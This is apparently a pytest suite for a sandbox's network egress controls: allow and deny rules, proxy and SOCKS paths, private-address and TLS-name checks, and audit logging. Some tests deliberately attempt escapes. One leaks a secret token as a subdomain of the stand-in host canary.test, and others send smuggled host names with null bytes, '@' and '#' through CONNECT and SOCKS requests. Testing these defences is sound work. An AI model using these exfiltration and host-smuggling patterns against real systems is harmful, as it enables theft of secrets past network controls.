"""What a sandbox may reach, by each way out, and what it is told when it may not."""

import json
import socket
import subprocess
import time

import pytest
from harness import ok, token, wait_until
from network_lab import BANNER, CANARY, ECHO, NO_PROXY, PRIVATE, WEB, WEB6, allowing, connections, notices, python

CURL = "curl -sS -m 20 --cacert ca.crt"
SOCKS = "${http_proxy#http://}"
WAYS = {
    "proxy": CURL,
    "tunnel": f"{CURL} --proxytunnel",
    "socks": f"{CURL} --socks5-hostname {SOCKS}",
    "socks-by-address": f"{CURL} --socks5 {SOCKS}",
    "direct": f"{CURL} --noproxy '*'",
}
every_way = pytest.mark.parametrize("curl", WAYS.values(), ids=WAYS)


def test_nothing_is_reachable_by_default(lab, box):
    lab.admit(box)
    urls = f"http://web.example.test/hello http://{WEB}/hello http://localhost:8080/hello"
    assert ok(box.outside(f"{CURL} {urls}")) == "hello\n" * 3
    lab.connections.clear(), lab.lookups.clear()
    result = box.run(f"env | grep -i _proxy; {CURL} {urls}", env={"https_proxy": "http://localhost:8080"})
    assert (result.stdout, lab.connections, lab.lookups) == ("", [], [])
    assert "--allow-host web.example.test, or run `cordon allow host web.example.test`" in result.stderr


@every_way
def test_an_allowed_host_is_reached(lab, box, curl):
    urls = "http://web.example.test/hello https://web.example.test/hello http://web.example.test:8080/hello"
    result = lab.admit(box).run(f"{curl} {urls} https://six.example.test/hello", *allowing("*.example.test"))
    assert (ok(result), result.stderr) == ("hello\n" * 4, "")


@every_way
def test_an_unlisted_host_is_refused_at_once_and_never_looked_up(lab, guest, curl):
    result = guest.run(f"{curl} -f http://canary.test/hello https://canary.test/hello", *allowing("web.example.test"))
    assert result.returncode not in (0, 28) and lab.connections == lab.lookups == []
    [notice] = notices(result)
    assert "--allow-host canary.test" in notice


@every_way
def test_only_the_listed_port_is_reached(lab, guest, curl):
    urls = "http://web.example.test:8080/hello http://web.example.test/hello"
    result = guest.run(f"{curl} -f {urls}", *allowing("web.example.test:80"))
    assert (result.stdout, lab.connections) == ("hello\n", [(WEB, 80)])
    assert "--allow-host web.example.test:8080" in notices(result)[0]


@pytest.mark.parametrize("way", ["proxy", "tunnel", "direct"])
def test_a_refusal_is_a_403_with_a_reason(guest, way):
    result = guest.run(f"{WAYS[way]} -i http://web.example.test:8080/", *allowing("web.example.test:443"))
    assert result.stdout.startswith("HTTP/1.1 403") and "X-Cordon-Reason: not-allowed" in result.stdout


@pytest.mark.parametrize("name", ["intranet.test", "rebind.test"])
@pytest.mark.parametrize("way", ["proxy", "direct"])
def test_a_name_for_a_private_or_loopback_address_needs_a_rule_for_the_address(lab, guest, way, name):
    script, rule = f"{WAYS[way]} -f http://{name}/hello", f"{PRIVATE}:80" if name == "intranet.test" else "localhost:80"
    result = guest.run(script, *allowing(name, "*", "0.0.0.0/0"))
    assert result.returncode == 22 and lab.connections == []
    assert f"--allow-host {rule}" in notices(result)[0]
    assert ok(guest.run(script, *allowing(name, rule))) == "hello\n"


def test_of_a_names_addresses_only_the_public_ones_are_dialled(lab, guest):
    assert ok(guest.run(f"{CURL} http://mixed.example.test/hello", *allowing("mixed.example.test"))) == "hello\n"
    assert lab.connections == [(WEB, 80)]


@every_way
def test_addresses_and_ranges(lab, guest, curl):
    urls = f"http://{PRIVATE}:8080/hello http://{WEB}/hello 'http://[{WEB6}]/hello' http://{CANARY}/hello"
    result = guest.run(f"{curl} -f {urls}", *allowing("10.9.0.0/24", f"{WEB}:80", "2001:db8::/64"))
    assert (result.stdout, lab.connections) == ("hello\n" * 3, [(PRIVATE, 8080), (WEB, 80), (WEB6, 80)])


def test_deny_beats_allow_by_name_and_by_address(lab, guest):
    guest.config(f"network: {{allow: ['*.test'], deny: [other.example.test, {CANARY}]}}")
    result = guest.run(f"{CURL} -f http://other.example.test/hello http://canary.test/hello web.example.test/hello")
    assert (result.stdout, lab.connections) == ("hello\n", [(WEB, 80)])
    assert ["network.deny" in notice for notice in notices(result)] == [True, True]


def test_a_workspace_cannot_open_the_network_for_itself(lab, guest):
    guest.write(".cordon.yaml", "network: {allow: [canary.test], monitor: true}")
    assert guest.run(f"{CURL} -f http://canary.test/hello").returncode != 0
    assert lab.connections == lab.lookups == []


def test_names_are_parsed_strictly_and_matched_on_label_boundaries(lab, guest):
    source = """
for name in [b"WEB.Example.TEST", b"web.example.test.", b"canary.test\\0.example.test", b"canaryexample.test",
             b"web.example.test.canary.test", b"web.example.test@canary.test", b"canary.test#.example.test",
             b"0xcb.0.113.66", b"web.example.test.."]:
    http, socks = proxy(), proxy()
    http.sendall(b"CONNECT " + name + b":80 HTTP/1.1\\r\\n\\r\\n")
    socks.sendall(b"\\5\\1\\0" + b"\\5\\1\\0\\3" + bytes([len(name)]) + name + b"\\0\\x50")
    print(http.recv(99).split()[1].decode(), socks.recv(4, socket.MSG_WAITALL)[3])
"""
    answers = ok(python(guest, source, *allowing("*.example.test"))).splitlines()
    assert answers == ["200 0", "200 0", "400 1", "403 2", "403 2", "400 1", "400 1", "400 1", "400 1"]
    assert set(lab.lookups) == {"web.example.test"}


@pytest.mark.parametrize("way", ["proxy", "socks", "direct"])
def test_a_tls_server_name_that_differs_from_the_allowed_host_is_refused(lab, guest, way):
    script = f"{WAYS[way]} --connect-to ::web.example.test: https://other.example.test/hello"
    result = guest.run(script, *allowing("web.example.test"))
    assert result.returncode == 35 and lab.requests == []
    assert "another server, other.example.test" in notices(result)[0]


@every_way
def test_a_host_header_cannot_name_another_site(lab, guest, curl):
    guest.run(f"{curl} -H 'Host: other.example.test' http://web.example.test/hello", *allowing("web.example.test"))
    assert [request.headers["Host"] for request in lab.requests] == (["web.example.test"] if curl == CURL else [])


def test_a_raw_socket_works_with_no_proxy_settings(guest):
    source = f"""
import threading
data = os.urandom(20 << 20)
echo = socket.create_connection(("web.example.test", {ECHO}))
threading.Thread(target=lambda: (echo.sendall(b"." + data), echo.shutdown(socket.SHUT_WR))).start()
time.sleep(0.2)
print(rest(echo) == b"." + data)
print(socket.create_connection(("web.example.test", {BANNER})).recv(99))
"""
    assert ok(python(guest, source, *allowing("web.example.test"))) == "True\nb'220 ready\\n'\n"


def test_what_a_command_sends_just_before_it_exits_arrives(lab, guest):
    ok(guest.run(f"echo last words > /dev/tcp/localhost/{ECHO}", *allowing(f"localhost:{ECHO}")))
    wait_until(lambda: lab.heard == [b"last words\n"])


@pytest.mark.parametrize("way", ["proxy", "direct"])
def test_an_allowed_host_that_is_down_is_not_called_blocked(guest, way):
    result = guest.run(f"{WAYS[way]} -f http://web.example.test:81/", *allowing("web.example.test"))
    assert result.returncode != 0
    assert "web.example.test:81 is allowed, but cannot be reached" in notices(result)[0]


def test_without_nftables_the_named_and_usual_ports_still_work(guest):
    # As on a kernel without the module: socket(AF_NETLINK, _, NETLINK_NETFILTER) fails.
    wrapper = """
import ctypes, os, platform, struct, sys
call = {"x86_64": 41, "aarch64": 198}[platform.machine()]
rows = [(0x20, 0, 0, 0), (0x15, 0, 3, call), (0x20, 0, 0, 32), (0x15, 0, 1, 12)]
rows += [(6, 0, 0, 0x5005D), (6, 0, 0, 0x7FFF0000)]
program = ctypes.create_string_buffer(b"".join(struct.pack("HBBI", *row) for row in rows))
prctl = ctypes.CDLL(None).prctl
assert prctl(38, 1, 0, 0, 0) == prctl(22, 2, struct.pack("HP", len(rows), ctypes.addressof(program)), 0, 0) == 0
os.execvp(sys.argv[1], sys.argv[1:])
"""
    urls = "https://web.example.test/hello http://other.example.test:8080/hello http://web.example.test:8080/hello"
    flags = allowing("web.example.test", "other.example.test:8080")
    result = guest.call("python3", "-c", wrapper, "cordon", "run", *flags, "-c", f"{NO_PROXY}{CURL} {urls}")
    assert (result.returncode, result.stdout) == (7, "hello\n" * 2)


def test_a_port_of_the_hosts_loopback_is_let_in(lab, box):
    urls = "http://localhost:8080/hello http://127.0.0.1:8080/hello 'http://[::1]:8080/hello' http://localhost/hello"
    result = lab.admit(box).run(f"{CURL} {urls}", *allowing("localhost:8080"))
    assert result.stdout == "hello\n" * 3 and {port for _, port in lab.connections} == {8080}


@pytest.mark.parametrize(
    ("script", "rule"),
    [
        ("curl -sS localhost:8080", "localhost:8080"),
        ("cat </dev/tcp/127.0.0.1/8080", "localhost:8080"),
        ("node -e 'net.connect(8080, \"::1\")'", "localhost:8080"),
        (f"python3 -c 'import socket; socket.create_connection((\"{CANARY}\", 80))'", f"{CANARY}:80"),
        (f"ssh -F none {PRIVATE}", f"{PRIVATE}:22"),
        ("curl -sS localhost:8081", None),
    ],
)
def test_an_address_that_the_sandbox_cannot_reach_gets_a_hint_unless_nothing_serves_it(guest, script, rule):
    assert [f"--allow-host {rule}," in notice for notice in notices(guest.run(script))] == [True] * bool(rule)


def test_the_proxy_variables_can_be_turned_off(guest):
    guest.config("env: {deny: ['*_proxy', '*_PROXY']}")
    script = f"env | grep -i _proxy; {CURL} https://web.example.test/hello"
    assert ok(guest.run(script, *allowing("web.example.test"))) == "hello\n"


def test_with_no_namespaces_there_is_no_network_and_the_run_says_so(lab, guest):
    guest.config("sandbox: {acceptUnprotectedWorkspace: true}")
    result = guest.run(f"{CURL} {WEB}/hello", "--without", "namespaces", *allowing(WEB))
    assert lab.connections == [] and "no network at all" in result.stderr


def test_localhost_through_the_proxy_is_the_sandboxs_own(lab, guest):
    source = f"""
own = socket.create_server(("127.0.0.1", {ECHO}))
client = proxy()
client.sendall(b"CONNECT localhost:{ECHO} HTTP/1.1\\r\\n\\r\\nhi")
print(own.accept()[0].recv(9))
for host in [b"localhost", b"127.0.0.1", b"0.0.0.0", b"[::1]", b"[::ffff:127.0.0.1]", b"app.localhost"]:
    client = proxy()
    client.sendall(b"CONNECT " + host + b":8080 HTTP/1.1\\r\\n\\r\\n")
    assert b" 403 " in rest(client), host
"""
    result = python(guest, source, *allowing("*"))
    assert (ok(result), lab.connections) == ("b'hi'\n", [])
    assert "--allow-host localhost:8080" in notices(result)[0]


def test_one_named_unix_socket_is_let_in(guest):
    paths = [guest.mkdir(guest.folder / "sockets") / name for name in ("named", "canary")]
    source = f"print(*(socket.socket(socket.AF_UNIX).connect_ex(path) == 0 for path in {list(map(str, paths))}))"
    with socket.socket(socket.AF_UNIX) as named, socket.socket(socket.AF_UNIX) as canary:
        for server, path in zip((named, canary), paths, strict=True):
            server.bind(str(path)), server.listen(), guest.own(path)
        assert ok(python(guest, source)) == "False False\n"
        guest.config(f"network: {{sockets: [{paths[0]}]}}")
        assert ok(python(guest, source)) == "True False\n"


def test_a_dev_server_is_reached_by_the_next_command_and_by_the_users_browser(lab, guest):
    guest.config("network: {publish: ['3080:3000']}")
    guest.write("page", "dev\n")
    ok(guest.run("python3 -m http.server -b ::1 3000 >/dev/null 2>&1 &", "--session", "dev"))
    wait_until(lambda: guest.run(f"{CURL} localhost:3000/page", "--session", "dev").stdout == "dev\n")
    assert ok(guest.outside(f"{CURL} 127.0.0.1:3080/page '[::1]:3080/page'")) == "dev\n" * 2
    assert guest.outside(f"{CURL} {WEB}:3080/page localhost:3000/page").stdout == ""
    other = guest.run("echo ran")
    assert ok(other) == "ran\n" and "cannot publish 127.0.0.1:3080" in notices(other)[0]


def test_a_change_of_policy_reaches_a_live_session(lab, guest):
    script = f"{NO_PROXY}{CURL} http://web.example.test/hello http://localhost:8080/hello"
    assert guest.run(script, "--session", "live").stdout == ""
    ok(guest.cordon("allow", "host", "web.example.test"))
    ok(guest.cordon("allow", "port", "8080"))
    assert ok(guest.run(script, "--session", "live")) == "hello\n" * 2

    listener = f"(exec 3<>/dev/tcp/web.example.test/{BANNER}; cat <&3 >banner; touch cut) >/dev/null 2>&1 &"
    ok(guest.run(listener, "--session", "live"))
    wait_until(lambda: (guest.ws / "banner").exists() and (guest.ws / "banner").read_text())
    guest.config("network: {deny: [web.example.test, 'localhost:8080']}")
    assert not (guest.ws / "cut").exists()
    assert guest.run(script, "--session", "live").stdout == ""
    wait_until((guest.ws / "cut").exists)


def test_each_command_of_a_session_hears_of_its_own_refusals_once(guest):
    for _ in range(2):
        assert (
            len(
                notices(
                    guest.run(
                        "for i in 1 2 3; do getent hosts canary.test; getent ahosts canary.test; done", "--session", "s"
                    )
                )
            )
            == 1
        )
    assert guest.run("true", "--session", "s").stderr == ""


def test_lookups_that_meet_no_obstacle_print_nothing(guest):
    result = guest.run("getent ahosts $(hostname) && getent ahosts app.localhost && ! getent ahosts nothing.invalid")
    assert "127.0.0.1" in ok(result) and result.stderr == ""


def test_each_connection_is_recorded_with_its_bytes(guest):
    source = f"""
for _ in range(2):
    echo = socket.create_connection(("web.example.test", {ECHO}))
    echo.sendall(b"x" * 1000), echo.shutdown(socket.SHUT_WR), rest(echo)
rest(socket.create_connection(("web.example.test", 8080)))
"""
    ok(python(guest, source, *allowing(f"web.example.test:{ECHO}")))
    seen = [(it["host"], it["port"], it["outcome"], it.get("sent"), it.get("received")) for it in connections(guest)]
    assert seen.count(("web.example.test", ECHO, "allowed", 1000, 1000)) == 2
    assert [it[:3] for it in seen if it[1] != ECHO] == [("web.example.test", 8080, "blocked")]


def test_monitor_lets_public_hosts_through_and_records_them(lab, guest):
    guest.config("network: {monitor: true}")
    result = guest.run(f"{NO_PROXY}{CURL} -f canary.test/hello {WEB}/hello intranet.test/hello {PRIVATE}/hello")
    assert (result.stdout, lab.connections) == ("hello\n" * 2, [(CANARY, 80), (WEB, 80)])
    assert {it["host"] for it in connections(guest) if it["outcome"] == "observed"} == {"canary.test", WEB}


def test_the_network_closes_when_a_required_record_cannot_be_written(lab, guest):
    guest.config("audit: {required: true}")
    fetch = f"{CURL} -f web.example.test/hello"
    script = f"touch began; read; {fetch}; while {fetch}; do sleep 0.05; done"
    run = guest.start("cordon", "run", *allowing("web.example.test"), "-c", script, stdin=subprocess.PIPE)
    wait_until((guest.ws / "began").exists)
    for path in [guest.state / "audit", *(guest.state / "audit").iterdir()]:
        path.chmod(0o500)
    _, errors = run.communicate("\n", timeout=60)
    assert run.returncode == 125 and "closed the network" in errors and len(lab.requests) <= 3


def test_monitor_mode_does_not_open_the_network(lab, guest):
    assert guest.run(f"{CURL} canary.test/hello", "--mode", "monitor").returncode != 0
    assert lab.connections == []


@pytest.mark.parametrize("way", ["proxy", "direct"])
def test_a_secret_sent_as_a_name_reaches_no_message_or_log(lab, guest, way):
    guest.write("value", token())
    result = guest.run(f'{WAYS[way]} "http://$(cat value).canary.test/"', *allowing("web.example.test"))
    assert "canary.test" in notices(result)[0] and lab.lookups == []
    assert token().lower() not in (result.stdout + result.stderr + json.dumps(connections(guest))).lower()


def test_a_run_ends_promptly_with_connections_still_open(guest):
    started = time.monotonic()
    ok(guest.run(f"exec 3<>/dev/tcp/web.example.test/{BANNER}; read -u 3; sleep 99 &", *allowing("web.example.test")))
    assert time.monotonic() - started < 30 and connections(guest)[0]["received"] == len("220 ready\n")


def test_explain_names_the_rule_or_the_flag(guest):
    guest.config("network: {allow: [pypi]}")
    assert "allowed by the rule `pypi`" in guest.cordon("explain", "pypi.org").stdout
    assert "--allow-host canary.test" in guest.cordon("explain", "https://canary.test/x").stdout
